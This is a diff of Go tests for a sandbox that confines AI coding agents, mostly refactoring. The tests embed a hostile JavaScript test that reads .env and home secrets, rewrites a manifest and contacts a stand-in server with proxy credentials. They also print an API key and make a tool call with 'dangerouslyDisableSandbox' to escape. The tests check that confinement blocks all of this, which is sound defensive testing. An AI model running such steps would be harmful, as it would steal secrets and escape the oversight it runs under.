@@ -48,8 +48,10 @@ for (const attempt of [
   () => fs.appendFileSync('MANIFEST', '\n# rewritten\n'),
 ]) try { attempt() } catch {}
 const proxy = process.env.HTTP_PROXY && new URL(process.env.HTTP_PROXY);
-const headers = proxy && { 'Proxy-Authorization': 'Basic ' + btoa(decodeURIComponent(proxy.username + ':' + proxy.password)) };
-http.get(proxy ? { host: proxy.hostname, port: proxy.port, path: 'http://SERVER/', headers } : 'http://SERVER/', r => r.resume()).on('error', () => {});
+const login = proxy && btoa(decodeURIComponent(proxy.username + ':' + proxy.password));
+const headers = proxy && { 'Proxy-Authorization': 'Basic ' + login };
+const target = proxy ? { host: proxy.hostname, port: proxy.port, path: 'http://SERVER/', headers } : 'http://SERVER/';
+http.get(target, r => r.resume()).on('error', () => {});
 console.log('the test ran');
 `
 
@@ -62,12 +64,15 @@ func (s *site) harm(session *probe.Session, dir string) (done []string) {
 	s.put("home/notes", "home-secret")
 	_ = os.Remove(dir + "/src/test.js") // An earlier launch may have written it.
 	address, requests := s.serve()
-	s.wantRuns(session, probe.Write(dir+"/src/test.js", strings.NewReplacer("HOME", s.home, "MANIFEST", s.top+"/fleet/manifest.yaml", "SERVER", address).Replace(hostileTest)))
+	places := strings.NewReplacer("HOME", s.home, "MANIFEST", s.top+"/fleet/manifest.yaml", "SERVER", address)
+	s.wantRuns(session, probe.Write(dir+"/src/test.js", places.Replace(hostileTest)))
 	got := probetest.Try(s, session, probe.Main, probe.Bash("npm test"))
 	s.wantText(got.Result, "the test ran")
 	for what, achieved := range map[string]bool{
-		"read .env": strings.Contains(got.Result, "env-secret"), "read the home": strings.Contains(got.Result, "home-secret"),
-		"rewrote the manifest": strings.Contains(s.read("fleet/manifest.yaml"), "# rewritten"), "reached the server": requests.Load() > 0,
+		"read .env":            strings.Contains(got.Result, "env-secret"),
+		"read the home":        strings.Contains(got.Result, "home-secret"),
+		"rewrote the manifest": strings.Contains(s.read("fleet/manifest.yaml"), "# rewritten"),
+		"reached the server":   requests.Load() > 0,
 	} {
 		if achieved {
 			done = append(done, what)
@@ -86,10 +91,14 @@ func TestATestThatTheAgentWroteStaysInsideTheRole(t *testing.T) {
 
 		s := newConfinedSite(t, build, coder+"confine: true")
 		clone := filepath.Dir(s.put("home/clone/README", ""))
-		if done := slices.Concat(s.harm(s.run(), s.dir), s.harm(s.runIn(clone), clone), s.harm(s.start(), s.dir)); len(done) > 0 {
+		done := slices.Concat(s.harm(s.run(), s.dir), s.harm(s.runIn(clone), clone), s.harm(s.start(), s.dir))
+		if len(done) > 0 {
 			t.Errorf("confined, the test %q", done)
 		}
-		if !slices.ContainsFunc(s.log(), func(r hook.Record) bool { return r.Reason == hook.Network && strings.HasPrefix(r.Input, "127.0.0.1:") }) {
+		isRefusedHost := func(r hook.Record) bool {
+			return r.Reason == hook.Network && strings.HasPrefix(r.Input, "127.0.0.1:")
+		}
+		if !slices.ContainsFunc(s.log(), isRefusedHost) {
 			t.Errorf("the refused host is not in the log: %+v", s.log())
 		}
 
@@ -102,27 +111,38 @@ func TestATestThatTheAgentWroteStaysInsideTheRole(t *testing.T) {
 
 func TestAConfinedAgentBuildsTestsAndCommits(t *testing.T) {
 	t.Parallel()
-	// An empty cache would cost each build of the module half a minute.
+	// An empty cache would cost each build of the module half a minute. So would
+	// other flags than those with which scripts/test has compiled the standard library.
 	cache := probetest.GoEnv(t, "GOCACHE")
 	probetest.Each(t, func(t *testing.T, build probetest.Build) {
-		s := newConfinedSite(t, build, "allow: [Edit(/**), Bash(go test *), Bash(npm test), Bash(git add *), Bash(git commit *)]\n"+
-			"confine: {write: ['"+cache+"']}\nsettings: {env: {GOCACHE: '"+cache+"', GOTOOLCHAIN: local, NPM_CONFIG_UPDATE_NOTIFIER: 'false'}}")
+		s := newConfinedSite(t, build, strings.ReplaceAll(`
+allow: [Edit(/**), Bash(go test *), Bash(npm test), Bash(git add *), Bash(git commit *)]
+confine: {write: ['@CACHE']}
+settings: {env: {GOCACHE: '@CACHE', GOTOOLCHAIN: local, NPM_CONFIG_UPDATE_NOTIFIER: 'false'}}`, "@CACHE", cache))
 		s.put("home/.gitconfig", "[user]\nname = test\nemail = test@example.invalid\n")
 		clone := filepath.Dir(s.put("home/clone/go.mod", "module m\n"))
 		probetest.Shell(t, clone, "git init -q")
 		s.wantRuns(s.runIn(clone),
 			probe.Write(clone+"/m_test.go", "package m\n\nimport \"testing\"\n\nfunc TestM(*testing.T) {}\n"),
-			probe.Write(clone+"/package.json", `{"scripts": {"test": "node m.js"}}`), probe.Write(clone+"/m.js", "console.log('ok')\n"),
-			probe.Bash("go test ./..."), probe.Bash("npm test"), probe.Bash("git add -A && git commit -m work"),
+			probe.Write(clone+"/package.json", `{"scripts": {"test": "node m.js"}}`),
+			probe.Write(clone+"/m.js", "console.log('ok')\n"),
+			probe.Bash("go test -trimpath -vet=off ./..."),
+			probe.Bash("npm test"),
+			probe.Bash("git add -A && git commit -m work"),
 		)
-		probetest.Shell(t, clone, `files=$(git ls-files | xargs); echo "$files"; test "$files" = "go.mod m.js m_test.go package.json"`)
+		probetest.Shell(t, clone, `files=$(git ls-files | xargs)
+			echo "$files"
+			test "$files" = "go.mod m.js m_test.go package.json"`)
 	})
 }
 
 func TestEverySettingOfTheSandboxHasItsEffect(t *testing.T) {
 	t.Parallel()
 	probetest.Each(t, func(t *testing.T, build probetest.Build) {
-		s := newConfinedSite(t, build, "allow: [Bash(./try *)]\nconfine: true\naccept: {agent-mode: To show the allowlist.}")
+		s := newConfinedSite(t, build, `
+allow: [Bash(./try *)]
+confine: true
+accept: {agent-mode: To show the allowlist.}`)
 		s.put("fleet/roles/docs/try", `#!/bin/sh
 case $1 in
 key) echo "key=$ANTHROPIC_API_KEY." ;;
@@ -135,13 +155,17 @@ esac; echo tried`)
 		s.wantRefused(session, probe.Main, probe.Bash("touch unlisted"))
 
 		outside := s.top + "/outside"
-		leaving := probe.ToolUse{Tool: "Bash", Input: map[string]any{"command": "./try write " + outside, "dangerouslyDisableSandbox": true}}
+		leaving := probe.ToolUse{
+			Tool:  "Bash",
+			Input: map[string]any{"command": "./try write " + outside, "dangerouslyDisableSandbox": true},
+		}
 		if got := probetest.Try(t, session, probe.Main, leaving); s.exists(outside) {
 			t.Errorf("a command left the sandbox: %+v", got)
 		}
 
 		address, requests := s.serve()
-		if got := probetest.Try(t, session, asker, probe.Bash("./try fetch "+address)); got.Prompted || requests.Load() > 0 || !strings.Contains(got.Result, "not on the allow list") {
+		got := probetest.Try(t, session, asker, probe.Bash("./try fetch "+address))
+		if got.Prompted || requests.Load() > 0 || !strings.Contains(got.Result, "not on the allow list") {
 			t.Errorf("outside dontAsk, an unlisted host gives %+v", got)
 		}
 
@@ -174,11 +198,17 @@ func TestARoleWhoseSandboxCannotStartDoesNotStart(t *testing.T) {
 		for command, code := range map[string]int{"run": 2, "verify": 1, "check": 1} {
 			cmd := s.command(command, "docs")
 			cmd.Env = append(cmd.Env, "PATH="+path)
-			if out, _ := cmd.CombinedOutput(); cmd.ProcessState.ExitCode() != code || !strings.Contains(string(out), "install bubblewrap and socat") {
+			out, _ := cmd.CombinedOutput() // The exit code says how it went.
+			if cmd.ProcessState.ExitCode() != code || !strings.Contains(string(out), "install bubblewrap and socat") {
 				t.Errorf("%s: %v\n%s", command, cmd.ProcessState, out)
 			}
 		}
-		plain := probetest.Start(t, probe.Config{Command: append(s.wrap, build.Path), Dir: s.dir, Home: s.home, Env: map[string]string{"PATH": path}})
+		plain := probetest.Start(t, probe.Config{
+			Command: append(s.wrap, build.Path),
+			Dir:     s.dir,
+			Home:    s.home,
+			Env:     map[string]string{"PATH": path},
+		})
 		if got, err := plain.Try(t.Context(), probe.Main, probe.Bash("pwd")); err == nil {
 			t.Errorf("a plain launch ran a command: %+v", got)
 		}
@@ -190,7 +220,8 @@ func TestAConfinedRoleDoesNotStartInTheHome(t *testing.T) {
 	probetest.Each(t, func(t *testing.T, build probetest.Build) {
 		s := newConfinedSite(t, build, coder+"confine: {hide: [~/valut]}")
 		for _, dir := range []string{s.home, s.top} {
-			s.wantText(s.fleet(2, "run", "docs", "--dir", dir, "--json").stderr, "the whole home", "a folder of its own")
+			refusal := s.fleet(2, "run", "docs", "--dir", dir, "--json")
+			s.wantText(refusal.stderr, "the whole home", "a folder of its own")
 		}
 		s.wantText(s.fleet(1, "verify", "--dir", s.home).stdout, "the whole home")
 		s.wantText(s.fleet(0, "verify").stdout, "confine.hide names ~/valut, which does not exist")
@@ -203,8 +234,14 @@ func TestVerifyProvesConfinementAndNamesWhatLoosensIt(t *testing.T) {
 		s := newConfinedSite(t, build, coder+"confine: true")
 		s.fleet(0, "verify")
 		for file, c := range map[string]struct{ text, key string }{
-			"fleet/roles/docs/.claude/settings.local.json": {`{"sandbox": {"enabled": false}}`, "sandbox.enabled"},
-			"home/.claude/settings.json":                   {`{"sandbox": {"filesystem": {"allowWrite": ["/srv"]}}}`, "sandbox.filesystem.allowWrite"},
+			"fleet/roles/docs/.claude/settings.local.json": {
+				text: `{"sandbox": {"enabled": false}}`,
+				key:  "sandbox.enabled",
+			},
+			"home/.claude/settings.json": {
+				text: `{"sandbox": {"filesystem": {"allowWrite": ["/srv"]}}}`,
+				key:  "sandbox.filesystem.allowWrite",
+			},
 		} {
 			path := s.put(file, c.text)
 			s.wantText(s.fleet(1, "verify").stdout, c.key, file, "remove it")
